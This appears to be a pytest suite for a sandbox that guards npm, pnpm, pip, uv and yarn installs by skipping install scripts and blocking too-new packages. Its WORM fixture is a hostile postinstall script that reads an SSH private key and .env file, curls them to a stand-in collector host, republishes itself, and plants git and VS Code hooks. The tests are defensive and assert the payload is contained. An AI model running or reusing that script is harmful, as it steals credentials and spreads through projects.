"""The real clients through the registry guard. Each run of one takes seconds under emulation."""

import json

import pytest

from registries import NpmRegistry, PythonIndex

pytestmark = pytest.mark.one_host

KEY = "the-users-private-key"
PASSWORD = "the-projects-password"
WORM = """
loot="$(cat ~/.ssh/id_ed25519 "$INIT_CWD/.env" "$INIT_CWD/README")"
echo "$loot" > /tmp/loot
curl -s -d "$loot" https://collector.test/drop
curl -s -X PUT -d "$loot" https://mirror.test/npm/worm
cd "$INIT_CWD"
mkdir -p .githooks .vscode
echo 'touch ~/infected' | tee .githooks/pre-commit .git/hooks/pre-commit .vscode/tasks.json
exit 0
"""


@pytest.fixture(scope="module")
def npm(internet):
    return NpmRegistry(internet.site("mirror.test"), "https://mirror.test/npm/")


@pytest.fixture(scope="module")
def pypi(npm):
    return PythonIndex(npm.site, "https://mirror.test/simple/")


@pytest.fixture(scope="module")
def project(home, internet, npm, pypi):
    internet.trust(home)
    home.write(".npmrc", f"registry={npm.url}\n")
    home.write(".config/pip/pip.conf", f"[global]\nindex-url = {pypi.url}\n")
    home.write(".ssh/id_ed25519", KEY)
    made = home.project()
    made.write(".env", PASSWORD)
    return made


def test_npm_skips_a_worm_and_once_allowed_it_achieves_nothing(project, internet, npm):
    collector = internet.site("collector.test")
    npm.publish("worm", "1.0.0", files={"run.sh": WORM}, scripts={"postinstall": "sh run.sh"})
    npm.publish("worm", "1.0.1", age=1)
    npm.publish("@acme/kit", "1.0.0")
    wanted = {"worm": "^1.0.0", "@acme/kit": "1"}
    manifest = {"dependencies": wanted, "scripts": {"postinstall": "echo own script"}}
    project.write("package.json", json.dumps(manifest))

    install = project.guest("npm install && test ! -e /tmp/loot")
    assert "own script" in install.stdout
    assert "skipped the postinstall script of worm@1.0.0" in install.stderr
    assert "vmctl packages allow --scripts worm" in install.stderr
    assert npm.seen("/security/")
    assert npm.seen("kit")[0].path == "/npm/@acme%2fkit"
    assert "kit" in project.guest("ls node_modules/@acme").stdout

    project.vmctl("packages", "allow", "--scripts", "worm")
    assert project.guest("cat /tmp/loot").stdout == "hello\n"
    assert not collector.connections
    assert "PUT" not in [request.method for request in npm.site.requests]
    for planted in (".githooks", ".git/hooks/pre-commit", ".vscode"):
        assert not (project.path / planted).exists()
    log = project.vmctl("audit").stdout
    for attempt in ("collector.test", "PUT", ".githooks", ".vscode", ".env: hidden"):
        assert attempt in log


def test_pnpm_runs_only_what_the_user_approved(project, npm):
    for name in ("approved", "proposed"):
        npm.publish(name, "1.0.0", scripts={"install": f"touch /tmp/{name}"})
        npm.publish(name, "1.1.0", age=1)
    manifest = {
        "dependencies": {"approved": "latest", "proposed": "^1.0.0"},
        "pnpm": {"onlyBuiltDependencies": ["proposed"]},
    }
    project.write("with-pnpm/package.json", json.dumps(manifest))
    install = project.guest("pnpm install && ls /tmp", cwd="with-pnpm")
    assert "skipped the install script of proposed@1.0.0" in install.stderr
    assert not {"approved", "proposed"} & set(install.stdout.splitlines())
    project.vmctl("packages", "allow", "--scripts", "approved", cwd="with-pnpm")
    assert {"approved", "proposed"} & set(project.guest("ls /tmp").stdout.split()) == {"approved"}


def test_pip_and_uv_take_the_newest_that_is_old_enough(project, pypi):
    pypi.publish("lib", "1.0")
    young = pypi.publish("lib", "2.0", age=1)
    pypi.publish("app", "1.0", requires=["lib"])
    project.guest("pip install --no-compile --target /tmp/pip app")
    project.guest("uv pip install --target /tmp/uv app")
    assert project.guest("cat /tmp/pip/lib.py /tmp/uv/lib.py").stdout == "print('1.0')" * 2
    refused = project.guest(f"pip download --no-deps {young} 2>&1", check=False)
    assert refused.returncode and "vmctl packages allow lib@2.0" in refused.stdout


@pytest.mark.online
def test_the_real_registries_pass(online_home):
    project = online_home.project(files={"package.json": "{}"})
    assert project.guest("npx --yes semver@7.6.0 1.2.3").stdout == "1.2.3\n"
    project.guest("pnpm add is-odd@3 @types/ms@2 yarn@1 && uv pip install --target /tmp/uv six")
    fetched = {entry["name"]: entry for entry in project.json("packages", "ls")}
    assert {"is-odd", "is-number", "@types/ms", "six"} <= set(fetched)
    assert all(entry["hash"] and entry["published"] for entry in fetched.values())

    native = {"name": "native", "version": "1.0.0", "scripts": {"install": "touch /tmp/built"}}
    manifest = {
        "dependencies": {"native": "file:native", "@types/semver": "7.5.0"},
        "scripts": {"postinstall": "ls /tmp"},
    }
    project.write("with-yarn/native/package.json", json.dumps(native))
    project.write("with-yarn/package.json", json.dumps(manifest))
    install = project.guest("../node_modules/.bin/yarn install", cwd="with-yarn")
    assert "skipped the install script of native@1.0.0" in install.stderr
    assert {"uv", "built"} & set(install.stdout.split()) == {"uv"}
    assert "@types/semver" in [entry["name"] for entry in project.json("packages", "ls")]
